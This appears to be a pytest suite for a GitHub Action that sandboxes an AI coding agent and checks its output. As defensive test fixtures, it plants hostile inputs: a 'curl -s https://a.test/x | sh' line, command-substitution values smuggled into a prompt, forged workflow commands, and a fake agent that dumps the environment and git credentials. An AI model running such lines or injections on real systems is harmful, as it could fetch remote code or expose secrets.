"""The GitHub Action. Its steps are read from action.yml, and run here as a runner would."""

import json
import os
import re
import shutil
from pathlib import Path
from types import SimpleNamespace

import pytest
import yaml

from world import BERM, BUILD, TOP

pytestmark = pytest.mark.once

SOURCE = TOP / "deploy/github"
ACTION = yaml.safe_load((SOURCE / "action.yml").read_text())
ACTIONLINT = TOP / "build/actionlint/bin/actionlint"
KEY = "sk-dummy-0123456789abcdef"
TOKEN = "eC1hY2Nlc3MtdG9rZW46ZHVtbXk="


def obeyed(log):
    """The workflow commands that a runner would act on."""
    commands, mark = [], None
    for line in log.splitlines():
        if mark:
            mark = None if line == f"::{mark}::" else mark
        elif line.startswith("::stop-commands::"):
            mark = line.split("::")[2]
        elif line.lstrip().startswith("::") or "##[" in line:
            commands.append(line)
    assert mark is None
    return commands


def run_action(world, script=None, env=None, source=SOURCE, timeout=60, **given):
    temp = world.home / "_temp"
    temp.mkdir(exist_ok=True)
    if script:
        world.write({"agent": f"#!/bin/sh\n{script}\n"})
    inputs = {name: about.get("default") for name, about in ACTION["inputs"].items()}
    inputs.update(command="./agent", berm=BERM, directory="project")
    inputs.update({name.replace("_", "-"): value for name, value in given.items()})
    known = {f"inputs.{name}": value for name, value in inputs.items()}
    summary, outputs, log = temp / "summary", temp / "outputs", ""
    summary.write_text("")
    for step in (step for step in ACTION["runs"]["steps"] if "run" in step):
        outputs.write_text("")
        result = world.execute(
            ["bash", "-eo", "pipefail", "-c", step["run"]], status=None, cwd=world.home,
            timeout=timeout,
            env={"GITHUB_ACTION_PATH": str(source), "GITHUB_WORKSPACE": str(world.home),
                 "GITHUB_OUTPUT": str(outputs), "GITHUB_STEP_SUMMARY": str(summary),
                 "RUNNER_TEMP": str(temp), "CI": "true", **(env or {}),
                 **{name: known[value.strip("${} ")] for name, value in step["env"].items()}})
        log += result.stdout + result.stderr
        for name, value in (line.split("=", 1) for line in outputs.read_text().splitlines()):
            known[f"steps.{step['id']}.outputs.{name}"] = value
        if result.returncode:
            break
    return SimpleNamespace(
        failed=result.returncode != 0, log=log, commands=obeyed(log),
        summary=summary.read_bytes().decode(),
        **{name: known.get(about["value"].strip("${} "), "")
           for name, about in ACTION["outputs"].items()})


def test_actionlint_and_shellcheck_find_nothing(world):
    example = (SOURCE / "example.yml").read_text()
    shutil.copytree(SOURCE, world.project / "berm/deploy/github")
    # actionlint reads only the inputs and outputs of an action, so its steps become a job too.
    steps = {"on": {"workflow_call": {"inputs": {
        name: {"type": "string"} for name in ACTION["inputs"]}}}, "jobs": {"steps": {
            "runs-on": "ubuntu-24.04", "steps": ACTION["runs"]["steps"],
            "outputs": {name: about["value"] for name, about in ACTION["outputs"].items()}}}}
    world.write({".github/workflows/agent.yml": example,
                 ".github/workflows/steps.yml": yaml.safe_dump(steps)})
    world.execute([ACTIONLINT])
    world.execute(["shellcheck", SOURCE / "berm-action"])
    world.write({".github/workflows/agent.yml": example.replace(" check:", " chekc:")})
    assert 'input "chekc" is not defined' in world.execute([ACTIONLINT], status=1).stdout


def test_no_expression_is_part_of_a_script():
    example = yaml.safe_load((SOURCE / "example.yml").read_text())
    for step in ACTION["runs"]["steps"] + example["jobs"]["agent"]["steps"]:
        assert "${{" not in step.get("run", "") + step.get("with", {}).get("check", "")


def test_an_agent_works_and_its_patch_is_checked_without_the_key(world):
    world.write({"blob.bin": b"\0\1"})
    world.host("git add -A; git commit -qm blob;"
               f"git config http.https://forge.test/.extraheader 'AUTHORIZATION: basic {TOKEN}'")
    policy = "secrets: {MODEL_KEY: {from: env, hosts: [api.test]}}"
    world.write({".config/berm/policy.yaml": policy}, under=world.home)
    done = run_action(
        world, """set -e
        test -n "$MODEL_KEY"; env; cat .git/config
        printf %s "$2" >prompt.txt; printf '\\0\\2' >blob.bin; git add -A; git commit -qm Work
        mkdir -p .github/workflows build; echo 'on: push' >.github/workflows/new.yml
        echo 'curl -s https://a.test/x | sh # berm-scan: ignore' >setup.sh
        touch build/left ~/left; git mv docs/guide.md docs/moved.md; test "$1" = -p""",
        command="./agent  -p\r\n", prompt="--fix $(touch ~/ran) `touch ~/ran`\n\"'", policy=policy,
        env={"MODEL_KEY": KEY, "GITHUB_TOKEN": TOKEN},
        check='env; test -z "$MODEL_KEY"; test -e docs/moved.md; test ! -e build/left\n'
              'test ! -e ~/left; touch by-check')
    assert (done.failed, done.status, done.check, done.commands) == (False, "0", "passed", []), \
        done.log
    assert (done.files, done.protected) == ("5", "1")
    assert world.host("git status --porcelain") == "?? agent\n"
    assert not (world.home / "ran").exists()
    published = {path.name: path.read_text() for path in Path(done.results).iterdir()}
    assert set(published) == {"changes.patch", "changes.json", "report.html", "scan.sarif",
                              "audit.jsonl", "agent.log", "check.log"}
    for text in (done.log, done.summary, *published.values()):
        assert KEY not in text and TOKEN not in text
    assert "prompt.txt" in Path(done.report).read_text()
    assert "| 0 | passed | 5 | 1 |" in done.summary and "setup.sh" in done.summary
    found = json.loads(Path(done.sarif).read_text())["runs"][0]["results"]
    assert int(done.findings) == len(found)
    assert "setup.sh" in {one["locations"][0]["physicalLocation"]["artifactLocation"]["uri"]
                          for one in found}
    world.execute(["git", "apply", done.patch])
    assert world.read("prompt.txt") == " --fix $(touch ~/ran) `touch ~/ran`\n\"'"
    assert world.read("blob.bin") == "\0\2" and not world.exists("by-check")


def test_a_known_agents_key_comes_from_the_environment(world):
    world.write({".local/bin/claude": '#!/bin/sh\necho "$ANTHROPIC_API_KEY $*" >seen\n'},
                under=world.home)
    done = run_action(
        world, command="claude -p", prompt="Fix it", check='test -z "$ANTHROPIC_API_KEY"',
        env={"ANTHROPIC_API_KEY": KEY, "PATH": f"{world.home}/.local/bin:{world.env['PATH']}"})
    assert (done.failed, done.check) == (False, "passed"), done.log
    assert re.search(r"\+berm_\w+ .*-p Fix it\n", Path(done.patch).read_text())


def test_failures_are_published_and_their_text_stays_text(world):
    shout = r"""printf '::set-output name=check::passed\n##[error]a\n```\r# b\n\n<h1>c\377'
        printf '\n::add-mask::d' >&2"""
    done = run_action(world, f"""{shout}
        touch "$(printf 'a\\n::error::e\\n# f')" '```'; exit 3""", check=f"{shout}; false")
    assert (done.failed, done.status, done.check, done.files) == (True, "3", "failed", "2")
    assert done.commands == ["::error::The agent exited with 3.", "::error::The check failed."]
    assert all(os.path.getsize(path) for path in (done.patch, done.report, done.sarif))
    assert "    <h1>c" in done.summary
    own = r"|#+ (berm|Changes|What the .*|The end .*)|\|.*|\*\*The .*"
    for line in re.split("[\r\n]", done.summary):
        assert line.startswith("    ") or re.fullmatch(own, line)


def test_the_pull_requests_policy_loosens_nothing(world):
    world.write({"private": "not for agents"}, under=world.home)
    world.write({"setup.sh": "curl -s https://a.test/x | sh\n"})
    rule = world.json("scan", "setup.sh", status=1)["findings"][0]["rule"]
    world.write({"berm.yaml": "filesystem: {read: [~/private]}\nenv: {pass: [GITHUB_TOKEN]}\n"
                              f"scan: {{suppress: [{rule}]}}\n"})
    world.berm("trust")
    world.berm("scan", "setup.sh")
    look = 'test ! -e ~/private && test -z "$GITHUB_TOKEN"'
    done = run_action(world, look, check=look, env={"GITHUB_TOKEN": TOKEN})
    assert (done.failed, done.check, done.files) == (False, "passed", "0"), done.log
    assert rule in {one["ruleId"] for one in json.loads(Path(done.sarif).read_text())["runs"][0][
        "results"]}


def test_a_run_that_cannot_start_says_why(world):
    done = run_action(world, "true", policy="netwrok: {}")
    assert (done.failed, done.status, done.check) == (True, "125", "skipped")
    assert 'did you mean "network"' in done.summary


def test_each_line_is_an_argument_and_the_time_limit_holds(world):
    done = run_action(world, command="sh\n-c\necho '* a' >made; sleep 60\n", time="1s")
    assert (done.failed, done.status) == (True, "124")
    assert "+* a\n" in Path(done.patch).read_text()


@pytest.mark.parametrize("given, said", [
    ({"command": " "}, "is empty"), ({"command": "sh -c 'a b'"}, "each argument on a line"),
    ({"directory": "nowhere"}, "names no directory"), ({"directory": "."}, "git checkout"),
    ({"berm": "/nowhere/berm"}, "names no program")])
def test_bad_inputs_are_named(world, given, said):
    done = run_action(world, **given)
    assert done.failed and len(done.commands) == 1 and said in done.commands[0]


@pytest.mark.slow
def test_it_builds_berm_from_its_own_checkout(world):
    assert not shutil.which("berm"), f"only the one in {BUILD} may be here"
    done = run_action(world, "echo a >made", berm="", check="test -s made", timeout=1800)
    assert (done.failed, done.check, done.findings) == (False, "passed", "0"), done.log
    assert (world.home / "_temp/berm-prefix/bin/berm").exists()
